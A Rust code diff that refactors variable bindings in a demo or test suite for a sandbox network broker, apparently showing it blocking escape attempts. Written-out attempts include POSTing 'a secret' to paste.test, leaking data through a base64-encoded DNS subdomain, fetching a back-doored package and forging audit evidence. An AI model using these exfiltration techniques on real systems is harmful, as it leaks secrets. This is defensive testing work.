@@ -53,7 +53,8 @@ fn install(broker: SocketAddr) -> Result<[Scene; 2]> {
     let download = |file_name| {
         Connection::open(broker)?.request("GET", PACKAGES_NAME, &format!("/pypi/files/{file_name}"), b"")
     };
-    let (good, swapped) = (download(GOOD_WHEEL.0)?, download(SWAPPED_WHEEL.0)?);
+    let good = download(GOOD_WHEEL.0)?;
+    let swapped = download(SWAPPED_WHEEL.0)?;
     let served =
         format!("{} with the pinned SHA-256, {:.12}…", Size(good.body.len() as u64), sha256_hex(&good.body));
     let leaked = swapped.text().contains("back door");
@@ -81,7 +82,8 @@ fn install(broker: SocketAddr) -> Result<[Scene; 2]> {
 
 fn browse(upstreams: &Upstreams, broker: SocketAddr, roots: &str) -> Result<[Scene; 2]> {
     let through_tunnel = |method, host: &str, path, body: &[u8]| {
-        let (mut connection, authority) = (Connection::open(broker)?, format!("{host}:443"));
+        let mut connection = Connection::open(broker)?;
+        let authority = format!("{host}:443");
         match connection.request("CONNECT", &authority, &authority, b"")? {
             opened if opened.status == 200 => {
                 connection.start_tls(host, roots)?.request(method, host, path, body)
@@ -89,11 +91,10 @@ fn browse(upstreams: &Upstreams, broker: SocketAddr, roots: &str) -> Result<[Sce
             refused => Ok(refused),
         }
     };
-    let (allowed, refused) = (
-        through_tunnel("GET", "docs.test", "/guide", b"")?,
-        through_tunnel("POST", "paste.test", "/", b"a secret")?,
-    );
-    let (reached, leaks) = (upstreams.docs.requests().len(), upstreams.paste.connections());
+    let allowed = through_tunnel("GET", "docs.test", "/guide", b"")?;
+    let refused = through_tunnel("POST", "paste.test", "/", b"a secret")?;
+    let reached = upstreams.docs.requests().len();
+    let leaks = upstreams.paste.connections();
     let page =
         format!("{} {:?}; docs.test saw {}", allowed.status, allowed.text(), count(reached, "request"));
     let silence = format!("paste.test saw {}", count(leaks, "connection"));
@@ -120,7 +121,8 @@ fn browse(upstreams: &Upstreams, broker: SocketAddr, roots: &str) -> Result<[Sce
 fn leak_by_name(upstreams: &Upstreams, resolver: SocketAddr) -> Result<Scene> {
     const NAME: &str = "c2vjcmv0.paste.test";
     let code = ask(resolver, &query(NAME, RecordType::A)?.to_vec()?)?.response_code;
-    let (is_refused, asked) = (code == ResponseCode::NXDomain, upstreams.nameserver.asked().len());
+    let is_refused = code == ResponseCode::NXDomain;
+    let asked = upstreams.nameserver.asked().len();
     Ok(Scene {
         topic: "DNS",
         attempt: format!("Leak the secret by looking up {NAME}"),
@@ -134,7 +136,8 @@ fn hand_back(broker: SocketAddr) -> Result<[Scene; 2]> {
     const REPORT: &[u8] = b"The task is done.\n";
     let put = |path, body: &[u8]| Connection::open(broker)?.request("PUT", UPLOAD_NAME, path, body);
     let dump = vec![0; 2 * MAX_UPLOAD.0 as usize];
-    let (kept, over) = (put("/report.txt", REPORT)?, put("/dump.bin", &dump)?);
+    let kept = put("/report.txt", REPORT)?;
+    let over = put("/dump.bin", &dump)?;
     let receipt: serde_json::Value = serde_json::from_slice(&kept.body)?;
     let digest = receipt["sha256"].as_str().unwrap_or_default();
     let attempt = format!("Upload dump.bin, of {}", Size(dump.len() as u64));
@@ -161,13 +164,12 @@ fn hand_back(broker: SocketAddr) -> Result<[Scene; 2]> {
 /// The tampering is done to a copy in `scratch`.
 pub(super) fn evidence_scenes(settings: &Settings, id: &SandboxId, scratch: &Path) -> Result<[Scene; 2]> {
     let (state, record) = settings.find_sandbox(id)?;
-    let (sound, refusals) = (
-        verify(&state, id, record.as_ref(), None, outgate_control::Depth::Everything)?,
-        Summary::read(&state, id)?.refusals.len(),
-    );
+    let sound = verify(&state, id, record.as_ref(), None, outgate_control::Depth::Everything)?;
+    let refusals = Summary::read(&state, id)?.refusals.len();
 
     let copy = State::create(&scratch.join("copy"))?;
-    let (original, forged) = (state.evidence(), copy.evidence());
+    let original = state.evidence();
+    let forged = copy.evidence();
     fs::copy(original.heads_file(id), forged.heads_file(id))?;
     for role in Role::ALL {
         let text = fs::read_to_string(original.file(role, id))?;
